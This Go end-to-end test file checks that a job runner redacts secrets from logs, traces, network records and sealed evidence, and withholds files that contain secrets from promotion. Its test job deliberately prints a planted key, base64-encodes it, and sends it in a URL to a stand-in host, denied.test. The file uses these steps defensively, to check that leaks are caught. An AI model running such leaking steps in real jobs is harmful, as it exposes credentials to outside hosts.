//go:build linux

package network

import (
	"encoding/base64"
	"encoding/json"
	"path/filepath"
	"strings"
	"syscall"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/triplane-run/triplane/e2e/harness"
	"github.com/triplane-run/triplane/pkg/events"
	"github.com/triplane-run/triplane/pkg/receipt"
)

// leaky returns a site whose jobs are granted the secret, and find it in a file too, as if someone had committed it.
func leaky(t *testing.T, config string) site {
	s := newSite(t)
	s.configure("credentials:\n" + s.credential("key", "api.test", "authority: {model: write}") + config)
	s.Write("bin/leak", secret)
	return s
}

// lookalike is no real token. It is in two parts, so that it is in no job file.
const lookalikeHead, lookalikeTail = "ghp_", "0123456789abcdefghijABCDEFGHIJ012345"

func TestSecretsAreRedactedFromLiveLogsAndAllEvidence(t *testing.T) {
	t.Parallel()
	s := leaky(t, `redact: ['CUSTOMER-\d{6}']`)
	s.Write("bin/lookalike", lookalikeHead+lookalikeTail)
	s.Write("job.yaml", s.job(granted, "steps: [{name: main, "+sh(`
		cd "$TRIPLANE_FILES"; key=$(cat leak)
		head -c 9 leak; echo between >&2; tail -c +10 leak; echo
		base64 leak; cat lookalike; echo " CUSTOMER-$((123455 + 1))"
		echo "$key" >&2
		echo "{\"key\": \"$key\"}" | tee "$TRIPLANE_OUTPUT" >"$TRIPLANE_TRACE"
		echo "saw $key" >"$TRIPLANE_RISKS"
		client get "https://denied.test/$key" "https://CUSTOMER-$((123455 + 1)).test/"
		echo holding; sleep 300 || true`)+"}]"))
	s.Up()
	run := s.Start("run", "job.yaml")
	run.Await("holding")
	live := run.Stdout() + run.Stderr()
	for _, mark := range []string{"[redacted:key]", "[redacted:github-token]", "[redacted:pattern-1]"} {
		assert.Contains(t, live, mark)
	}
	s.signalGuest("sleep", syscall.SIGTERM)
	ended := run.Wait().Exits(0)

	o := s.onlyJob()
	assert.True(t, strings.HasPrefix(o.File("logs/main.stdout"), "[redacted:key]\n"))
	sealed, err := json.Marshal(o.Bundle)
	require.NoError(t, err)
	for _, file := range []string{"logs/main.stderr", receipt.TraceFile, receipt.NetworkFile} {
		assert.Contains(t, o.File(file), "[redacted:key]", file)
	}
	assert.Contains(t, string(o.Run.Output), "[redacted:key]")
	assert.Contains(t, string(sealed), "saw [redacted:key]")
	for what, text := range map[string]string{
		"what run printed": ended.Stdout + ended.Stderr, "the evidence": o.text("."), "the sealed statements": string(sealed),
		"the status": s.Run("status", o.status.ID, "--json").Stdout, "the logs": s.Run("logs", o.status.ID).Stdout,
	} {
		lacks(t, what, text, secret, base64.StdEncoding.EncodeToString([]byte(secret))[:24], lookalikeTail, "CUSTOMER-123456", "customer-123456")
	}
}

func TestAFileWithASecretIsWithheldAndBlocksPromotion(t *testing.T) {
	t.Parallel()
	s := leaky(t, "actions: {branch: {git: {url: ./target.git}}}")
	s.Repo("shop", harness.Files{".gitignore": "report/\n"})
	s.Sh(".", "git clone -q --bare shop target.git")
	promote := func(script string) outcome {
		return s.finish(s.job(granted, "source: {git: ./shop}\nartifacts: [report/**]\npromote: {action: branch}\nsteps: [{"+sh(script)+"}]"))
	}
	for file, script := range map[string]string{
		receipt.PatchFile:       `cp "$TRIPLANE_FILES/leak" settings`,
		"artifacts/report/dump": `echo fine >settings; mkdir report; base64 "$TRIPLANE_FILES/leak" >report/dump`,
	} {
		o := promote(script)
		assert.Equal(t, events.ReasonSecretWithheld, o.status.Reason, file)
		assert.Equal(t, []string{file}, o.Run.Withheld)
		assert.NoFileExists(t, filepath.Join(o.Dir, file))
		if file == receipt.PatchFile {
			assert.True(t, events.ValidDigest(o.Run.Diff.Patch.Digest), "its digest is sealed")
			assert.Greater(t, o.Run.Diff.Patch.Size, int64(len(secret)))
		}
		lacks(t, "the evidence", o.text("."), secret)
		lacks(t, "diff", s.Run("diff", o.status.ID).Stdout, secret)
	}
	assert.Equal(t, "* main", s.Sh("target.git", "git branch"))

	o := promote("printf %s%s " + lookalikeHead + " " + lookalikeTail + " >fixture")
	assert.Equal(t, events.Succeeded, o.status.State, o.status.Message)
	assert.Contains(t, o.Risks(), "possible_secret")
	assert.Contains(t, o.File(receipt.PatchFile), lookalikeHead+lookalikeTail)
	assert.Contains(t, s.Sh("target.git", "git branch"), o.status.ID)
}
